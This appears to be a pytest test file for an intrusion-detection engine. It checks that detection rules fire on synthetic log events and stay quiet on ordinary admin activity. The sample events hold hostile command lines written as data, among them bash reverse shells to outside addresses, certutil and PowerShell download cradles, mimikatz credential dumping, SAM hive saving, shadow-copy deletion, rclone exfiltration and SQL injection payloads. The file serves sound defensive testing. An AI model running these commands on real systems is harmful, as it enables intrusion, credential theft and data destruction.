from base64 import b64encode

import pytest

from moot.apps.intrusion._detect import clauses
from moot.apps.intrusion._detect.signatures import Matcher
from moot.apps.intrusion._detect.subjects import Subjects
from tests.intrusion.detect.cloud_examples import EXAMPLES as CLOUD_EXAMPLES
from tests.intrusion.events import (
    INSIDE,
    OUTSIDE,
    SYSTEM32,
    alerts,
    connection,
    event,
    kinds,
    notes,
    process,
    query,
    request,
    security,
    sysmon,
    windows,
)

DROPPED = "C:\\Users\\eve\\Downloads\\a.exe"
OTHER = "10.0.0.6"


def share(name, target, mask="0x1", client=OTHER):
    where = {"ShareName": f"\\\\*\\{name}", "RelativeTargetName": target}
    return security(5145, AccessMask=mask, IpAddress=client, **where)


def registry(key, value):
    return sysmon(13, TargetObject=key, Details=value, Image=f"{SYSTEM32}reg.exe")


def written(path):
    return sysmon(11, TargetFilename=path, Image=f"{SYSTEM32}cmd.exe")


def script(text):
    return windows("Microsoft-Windows-PowerShell/Operational", 4104, ScriptBlockText=text)


def defender(threat):
    channel = "Microsoft-Windows-Windows Defender/Operational"
    return windows(channel, 1116, **{"Threat Name": threat})


def service(path):
    return windows("System", 7045, ServiceName="upd", ImagePath=path)


def alert(name):
    return event(event_module="ids", event_action="alert", rule_name=name, event_severity=1)


def refused(port):
    flow = {"source_ip": OUTSIDE, "destination_ip": INSIDE, "destination_port": port}
    return event(
        event_action="connection", event_outcome="blocked", network_transport="tcp", **flow
    )


DESKTOP = "Microsoft-Windows-RemoteDesktopServices-RdpCoreTS/Operational"
SYSLOG = {"event_module": "linux", "event_dataset": "syslog"}
LSASS = {"TargetImage": f"{SYSTEM32}lsass.exe", "GrantedAccess": "0x1010"}
EXAMPLES = {
    "user-watched": script("$g.CopyFromScreen(0, 0, 0, 0, $size)"),
    "mail-forwarded": script("New-InboxRule x -ForwardTo a@mail.example"),
    "script-injection": request("/?q=%3Cscript%3Ealert(1)"),
    "desktop-guessing": [
        windows(DESKTOP, 131, ConnType="TCP", ClientIP=f"{OUTSIDE}:5000{n}") for n in range(5)
    ],
    "certificate-authority-changed": security(4876),
    "library-from-share": sysmon(7, Image=f"{SYSTEM32}lsass.exe", ImageLoaded="\\\\ws2\\a\\b.dll"),
    "wmi-wrote-registry": sysmon(
        13, Image=f"{SYSTEM32}wmiprvse.exe", TargetObject="HKLM\\CurrentVersion\\Run\\a"
    ),
    "dropped-driver": sysmon(6, ImageLoaded="C:\\Users\\Public\\a.sys"),
    "data-staged": process("rar a -hpSecret out.rar D:\\finance"),
    "tunnel": process("netsh interface portproxy add v4tov4 listenport=80"),
    "web-server-tunnel": connection("w3wp", "127.0.0.1", 3389, client="127.0.0.1"),
    "reverse-shell": process("bash -i >& /dev/tcp/203.0.113.9/443 0>&1"),
    "tool-downloaded": process("certutil -urlcache -f http://a.example/b b"),
    "sensor-saw-malware": alert("ET MALWARE Some Trojan Checkin"),
    "dropped-program-called-out": connection(DROPPED, OUTSIDE, 443),
    "lsass-memory": sysmon(10, SourceImage=DROPPED, **LSASS),
    "lsass-inspected": sysmon(10, SourceImage="C:\\Tools\\Procmon64.exe", **LSASS),
    "called-back": [
        connection("C:\\System", INSIDE, 445, client=OTHER, inbound=True),
        connection("C:\\System", OTHER, 445),
    ],
    "web-shell-used": [request("/up/c99.php", method="POST", at=n) for n in range(3)],
    "scripted-desktop": windows(
        "Microsoft-Windows-RemoteDesktopServices-RdpCoreTS/Operational",
        168,
        MonitorWidth="200",
        MonitorHeight="200",
    ),
    "credential-tool": process('m.exe "sekurlsa::logonpasswords"'),
    "password-store": process("reg.exe save HKLM\\SAM sam.bin"),
    "directory-replication": security(4662, Properties="{1131f6ad-9c07-11d1-f79f-00c04fc2dcd2}"),
    "saved-passwords": process("netsh wlan show profile home key=clear"),
    "credential-capture": registry("HKLM\\X\\WDigest\\UseLogonCredential", "DWORD (0x00000001)"),
    "traffic-capture": process("netsh trace start capture=yes"),
    "roastable-ticket": security(4769, TicketEncryptionType="0x17", Status="0x0", ServiceName="db"),
    "forged-ticket": security(4649),
    "coerced-authentication": share("IPC$", "efsrpc", "0x3"),
    "netlogon-exploit": security(4742, SubjectUserName="ANONYMOUS LOGON", PasswordLastSet="1/2/25"),
    "disabled-account-tried": security(4740),
    "web-password-guessing": [request("/wp-login.php", method="POST") for _ in range(10)],
    "log-cleared": security(1102),
    "logging-weakened": query("ALTER SYSTEM SET pgaudit.log = 'none'"),
    "protection-disabled": script("Add-MpPreference -ExclusionPath C:\\"),
    "firewall-changed": process("netsh advfirewall set allprofiles state off"),
    "code-injection": sysmon(8, SourceImage=DROPPED, TargetImage="C:\\Windows\\explorer.exe"),
    "masquerade": process("a.exe", image=DROPPED, OriginalFileName="PowerShell.EXE"),
    "library-hijack": written(f"{SYSTEM32}wlbsctrl.dll"),
    "traces-hidden": process("attrib +h +s a.exe"),
    "rogue-directory-change": security(5137, ObjectClass="nTDSDSA"),
    "accounts-listed": process('net.exe group "Domain Admins" /domain'),
    "survey-tool": script("Invoke-BloodHound -CollectionMethod All"),
    "host-surveyed": process("net view /all"),
    "remote-enumeration": share("IPC$", "srvsvc"),
    "remote-survey": [share("IPC$", pipe) for pipe in ("srvsvc", "samr", "winreg")],
    "survey-burst": [process(name) for name in ("ipconfig", "netstat", "systeminfo")],
    "implant-survey": process("whoami"),
    "host-sweep": [connection("svchost", f"10.0.1.{n}", 445) for n in range(1, 11)],
    "ticket-sweep": [security(4769, ServiceName=f"PC{n}$") for n in range(10)],
    "port-scan": [refused(port) for port in range(1, 26)],
    "hidden-powershell": script("IEX (New-Object Net.WebClient).DownloadString($u)"),
    "attack-framework": sysmon(17, PipeName="\\postex_1a2b"),
    "run-from-temporary-folder": process("x", image="/dev/shm/x"),
    "document-started-program": process("cmd /c dir", parent="WINWORD"),
    "wmi-command": process("cmd /c dir", parent="WmiPrvSE"),
    "system-tool-ran-code": process("regsvr32 /s /i:http://a.example/b.sct scrobj.dll"),
    "service-runs-command": service("%COMSPEC% /c start a.bat"),
    "database-ran-command": query("COPY t FROM PROGRAM 'id'"),
    "endpoint-alert": event(event_action="alert", event_dataset="defender-alert"),
    "malware-found": defender("Trojan:Win32/Thing"),
    "powershell-without-powershell": sysmon(17, PipeName="\\PSHost.1.2", Image=DROPPED),
    "upload-command": process("rclone copy D:\\finance remote:x"),
    "recovery-destroyed": process("vssadmin.exe Delete Shadows /all /quiet"),
    "ransom-notes": [written(f"C:\\{n}\\HOW_TO_DECRYPT.txt") for n in range(3)],
    "files-encrypted": [written(f"C:\\d\\{n}.docx.locked") for n in range(50)],
    "ransomware-found": defender("Ransom:Win32/Thing"),
    "disk-encrypted": process("manage-bde -on D:"),
    "data-damaged": written(f"{SYSTEM32}drivers\\etc\\hosts"),
    "web-exploit": request("/item?id=1%20UNION%20SELECT%201,2"),
    "web-shell-command": request("/up/a.php?c=whoami"),
    "server-started-shell": process("cmd /c dir", parent="w3wp"),
    "java-fetched-code": connection("java", OUTSIDE, 1389),
    "sensor-alert": alert("SQL Injection Attack Detected"),
    "outside-desktop-logon": security(4624, LogonType="10", IpAddress=OUTSIDE, TargetUserName="a"),
    "restricted-logon": security(4625, Status="0xC000006F"),
    "remote-execution-tool": sysmon(17, PipeName="\\svc-WS2-4412-stdin"),
    "program-copied-in": share("ADMIN$", "a.exe", "0x120196"),
    "admin-share-used": share("C$", "Users"),
    "remote-management-call": share("IPC$", "svcctl"),
    "remote-command": process('wmic /node:ws2 process call create "a.exe"'),
    "script-reached-admin-port": connection("powershell", OTHER, 5985),
    "winrm-command": process("hostname", parent="wsmprovhost"),
    "dcom-command": process("mmc.exe -Embedding", parent="svchost"),
    "shell-accepted-connection": connection("powershell", INSIDE, 4444, OTHER, inbound=True),
    "pass-the-hash": security(4624, LogonType="9", LogonProcessName="seclogo"),
    "borrowed-credentials": security(4648, ProcessName="C:\\net.exe", TargetServerName="ws2"),
    "desktop-session-abuse": process("tscon 2 /dest:console"),
    "desktop-refused": security(4825, ClientAddress=OTHER),
    "remote-access-opened": process("reg add HKLM\\X /v fDenyTSConnections /t REG_DWORD /d 0 /f"),
    "desktop-logon": security(4624, LogonType="10", IpAddress=OTHER),
    "run-dialog": registry("HKU\\S\\Explorer\\RunMRU\\a", "notepad"),
    "remote-registry-started": process("svchost -k localService -s RemoteRegistry", "services"),
    "loopback-logon": share("ADMIN$", "a", client="127.0.0.1"),
    "scheduled-task": security(4698, TaskName="\\t", TaskContent="<Command>a.exe</Command>"),
    "task-changed": security(4702, TaskName="\\Microsoft\\Windows\\Defrag"),
    "service-installed": service("C:\\Vendor\\agent.exe"),
    "service-changed": process('sc.exe config Fax binPath= "a.exe"'),
    "autostart": registry("HKU\\S\\CurrentVersion\\Run\\a", DROPPED),
    "launch-hijack": registry("HKLM\\Image File Execution Options\\sethc.exe\\Debugger", "cmd"),
    "wmi-subscription": sysmon(21),
    "background-job": process("bitsadmin /SetNotifyCmdLine job a.exe NULL"),
    "account-created": security(4720, TargetUserName="help"),
    "account-changed": security(4738, UserAccountControl="%%2096"),
    "accounts-managed": security(4720, SubjectDomainName="WS1"),
    "new-administrator": [security(4720), security(4732, TargetUserName="Administrators")],
    "table-dumped": query("SELECT /*!40001 SQL_NO_CACHE */ * FROM `people`"),
    "table-dumped-outside": query("COPY public.people (id) TO stdout;", source_ip=OUTSIDE),
    "made-administrator": query("GRANT ALL ON customers TO eve"),
    "web-shell-written": written("C:\\inetpub\\wwwroot\\a.aspx"),
    "uac-bypass": registry("HKU\\S_Classes\\ms-settings\\shell\\open\\command\\(Default)", "cmd"),
    "token-theft": process("cmd /c echo abc > \\\\.\\pipe\\abc"),
    "spooler-exploit": process("cmd", parent="spoolsv"),
    "dangerous-right": security(4704, PrivilegeList="SeDebugPrivilege"),
    "escalation-tool": process("winPEAS.exe quiet"),
    "locks-released": process("net stop VeeamBackupSvc /y"),
    "remote-control-installed": process("AnyDesk.exe --install C:\\a --silent"),
    "shell-escape": process("nsenter -t 1 -m sh"),
    "scanner": request("/", user_agent_original="sqlmap/1.8"),
    "page-scan": [request(f"/{n}", 404) for n in range(10)],
    "secret-probe": [request(page, 404) for page in ("/.env", "/a.sql", "/pma/", "/admin")],
    "shell-probe": [request(page, 404) for page in ("/c99.php", "/shell.jsp")],
    "zone-transfer": windows("DNS Server", 6004),
    "user-probe": [request(f"/?author={n}") for n in range(5)],
    "secret-served": request("/.git/config"),
    "ssh-probe": [
        event(**SYSLOG, message="Unable to negotiate", source_ip=OUTSIDE) for _ in range(5)
    ],
}
ORDINARY = [
    process("ipconfig /all"),
    process("powershell -NoProfile -File C:\\Scripts\\inventory.ps1", parent="svchost"),
    process("rundll32.exe shell32.dll,Control_RunDLL desk.cpl"),
    process("net use H: \\\\files\\home"),
    process("svchost.exe -k netsvcs", parent="services"),
    process("reg query HKLM\\Software\\Vendor"),
    process("msiexec /i C:\\Windows\\ccmcache\\1\\setup.msi /qn"),
    process("powershell -NonInteractive -WindowStyle Hidden -File C:\\Windows\\CCM\\a.ps1"),
    process('sc.exe create Vendor binPath= "C:\\Program Files\\Vendor\\a.exe"'),
    process('schtasks /create /tn Vendor /tr "C:\\Program Files\\Vendor\\a.exe" /sc daily'),
    process('netsh advfirewall firewall add rule program="C:\\Program Files\\a.exe" action=allow'),
    process('forfiles /p D:\\logs /d -30 /c "cmd /c del @file"'),
    process("rundll32 url.dll,FileProtocolHandler https://example.org"),
    process("ssh -L 5432:localhost:5432 db"),
    process("chmod 2775 /srv/share"),
    process("rm /var/log/nginx/access.log.14.gz"),
    process("wget https://example.org/a.tgz -O /tmp/a.tgz"),
    process("pg_dumpall -f /backup/all.sql"),
    sysmon(10, SourceImage=f"{SYSTEM32}csrss.exe", **LSASS),
    registry("HKLM\\CurrentVersion\\Run\\Vendor", '"C:\\Program Files\\Vendor\\tray.exe"'),
    registry("HKLM\\X\\WDigest\\UseLogonCredential", "DWORD (0x00000000)"),
    security(4732, TargetUserName="Administrators", MemberSid="S-1-5-21-1-2-3-512"),
    service("C:\\Program Files\\Vendor\\agent.exe"),
    share("SYSVOL", "corp.example\\Policies\\gpt.ini", "0x120089"),
    connection("lsass", OTHER, 135),
    script("function Get-Thing {" + " Write-Output 1;" * 200 + " Get-LocalUser }"),
    request("/search?q=select+a+union+jack&sort=name"),
    request("/blog/why-assert()-is-useful"),
    query("SELECT * FROM orders WHERE id = 4", rows=1),
    query("INSERT INTO posts VALUES ('we grant all wishes, and copy this to program notes')"),
    query("SELECT * FROM program"),
    query("DELETE FROM auditorium WHERE id = 3"),
    query("COPY public.people (id) TO stdout;", source_ip=INSIDE),
    request("/?q=cat+/etc/passwd", source=INSIDE, event_dataset="proxy", destination_ip=OUTSIDE),
]


@pytest.mark.parametrize("kind", EXAMPLES)
def test_each_rule_fires_on_its_example(kind):
    example = EXAMPLES[kind]
    assert kind in kinds(*example if isinstance(example, list) else [example])


@pytest.mark.parametrize(
    ("line", "kind"),
    [
        ("curl.exe http://a.example/b.exe -o b.exe", "tool-downloaded"),
        ("cmd /c start \\\\a.example@SSL\\b\\c.exe", "tool-downloaded"),
        ("procdump64 -ma 624 out.bin", "lsass-memory"),
        ("taskkill /f /im MsMpEng.exe", "protection-disabled"),
        ("rm /var/log/auth.log", "log-cleared"),
        ("ssh -L 13389:10.0.0.6:3389 gate", "tunnel"),
        ("chmod 4755 /tmp/sh", "dangerous-right"),
        ("psexec @hosts.txt -d cmd", "remote-command"),
        ("powershell -nop -w hidden -File C:\\a.ps1", "hidden-powershell"),
        ("sc create a binPath= C:\\a.exe", "service-changed"),
        ("pg_dump crm -f /dev/shm/a", "data-staged"),
        ("echo key | tee -a /root/.ssh/authorized_keys", "autostart"),
    ],
)
def test_other_forms_of_a_technique(line, kind):
    assert kind in alerts(process(line))


def test_every_rule_has_an_example_and_a_reason():
    rules = clauses.detections()
    assert set(rules) == {*EXAMPLES, *CLOUD_EXAMPLES}
    assert all(rule.why.endswith(".") for rule in rules.values())


@pytest.mark.parametrize("ordinary", ORDINARY, ids=range(len(ORDINARY)))
def test_ordinary_work_is_no_alert(ordinary):
    assert not alerts(ordinary)


def test_disguises_are_seen_through():
    encoded = b64encode("vssadmin delete shadows /all".encode("utf-16-le")).decode()
    for line in (f"powershell -enc {encoded}", 'cmd /c v^ss"admin".exe  DELETE   shadows'):
        assert "recovery-destroyed" in kinds(process(line))


def test_an_encoded_command_is_shown_decoded():
    encoded = b64encode("Get-Thing -Name Secret; Start-Sleep 5".encode("utf-16-le")).decode()
    (note,) = notes(process(f"powershell -enc {encoded}"))
    assert "Get-Thing -Name Secret" in note.detail


def test_ancestry_is_rebuilt_from_process_ids():
    def started(pid, parent, name):
        return security(4688, NewProcessId=pid, ProcessId=parent, NewProcessName=SYSTEM32 + name)

    tree = [started("0x10", "0x4", "w3wp.exe"), started("0x20", "0x10", "helper.exe")]
    (note,) = notes(*tree, started("0x30", "0x20", "cmd.exe"))
    assert note.detection.kind == "server-started-shell"
    assert "w3wp > helper" in note.detail


def test_repeats_are_one_note_that_keeps_different_records():
    lines = ["net view", "net view", "net session"]
    (note,) = notes(*(process(line, at=n) for n, line in enumerate(lines)))
    assert (note.count, len(note.samples), (note.until - note.at).seconds) == (3, 2, 2)


def test_a_repeat_days_later_is_another_note():
    assert len(notes(security(1102), security(1102, at=3 * 86400))) == 2


def test_notes_past_the_limit_are_counted_and_not_lost():
    found = notes(*(security(1102, host=f"ws{n}") for n in range(30)), findings_per_kind=10)
    # Ten are listed, ten more are at least named by their host, and one note counts the rest.
    assert (len(found), sum(note.count for note in found)) == (21, 30)


def test_a_burst_needs_its_events_close_together():
    slow = [request(f"/{n}", 404, at=n * 100) for n in range(10)]
    assert not kinds(*slow)
    assert kinds(*slow, burst_seconds=1000) == kinds(*reversed(slow), burst_seconds=1000) != set()


def test_the_shortlist_never_drops_a_rule_that_matches():
    events = [one for each in EXAMPLES.values() for one in (each if type(each) is list else [each])]
    subjects = [s for each in (*events, *ORDINARY) for s in Subjects(lambda _: "").of(each)]
    for on, listed in clauses._index(False).items():
        for text in {subject.text for subject in subjects if on in ("command", subject.on)}:
            matching = [c for c in listed if all(clauses.compiled(p).search(text) for p in c.text)]
            candidates = clauses.candidates_for(on, text)
            assert list(candidates._clauses if candidates else ()) == matching


def test_filing_clauses_under_a_fact_never_drops_one_that_holds():
    events = [one for each in EXAMPLES.values() for one in (each if type(each) is list else [each])]
    matcher, held = Matcher(lambda _: "outside"), 0
    for each in (*events, *ORDINARY):
        for subject in Subjects(lambda _: "outside").of(each):
            if candidates := clauses.candidates_for(subject.on, subject.text):
                holding = [c for c in candidates._clauses if matcher._holds(c, subject, each)]
                assert [c for c in matcher._clauses(subject, each) if c in holding] == holding
                held += len(holding)
    assert held > len(EXAMPLES) / 2


@pytest.mark.parametrize(
    "refused",
    [
        query("GRANT ALL ON people TO eve", event_outcome="failure"),
        event(event_action="sudo", event_outcome="failure", process_command_line="history -c"),
        request("/?f=../../etc/passwd", 301),
    ],
    ids=["statement", "sudo", "redirect"],
)
def test_what_was_refused_is_only_an_attempt(refused):
    assert [note.detection.attempt for note in notes(refused) if note.detection.is_alert] == [True]


@pytest.mark.parametrize(
    "text", ["select 1 where a = ''; exec xp_cmdshell 'dir'--'", "exec ('xp_cmdshell dir')"]
)
def test_a_statement_cannot_hide_in_quotes(text):
    assert alerts(query(text)) == {"database-ran-command"}


def test_sql_server_s_own_log_shows_the_shell_being_enabled():
    message = "Configuration option 'xp_cmdshell' changed from 0 to 1. Run RECONFIGURE."
    line = event(event_module="database", event_dataset="mssql", message=message)
    assert alerts(line) == {"database-ran-command"}


def test_a_command_names_the_outside_address_that_it_calls():
    (note,) = notes(process(f"bash -i >& /dev/tcp/{OUTSIDE}/4444 0>&1"))
    assert note.target == OUTSIDE
